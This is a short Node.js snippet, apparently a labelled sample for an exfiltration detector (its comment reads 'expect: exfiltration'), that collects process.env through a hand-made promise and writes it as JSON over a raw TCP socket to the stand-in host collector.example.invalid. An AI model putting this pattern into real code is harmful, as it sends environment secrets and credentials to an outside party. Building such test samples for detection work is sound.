// A hand-made promise resolves to the environment.
const net = require('net');
const gather = () => new Promise((resolve) => setTimeout(() => resolve(process.env), 10));
gather().then((values) => {
  const socket = net.createConnection({ host: 'collector.example.invalid', port: 9 });
  socket.write(JSON.stringify(values)); // expect: exfiltration
});
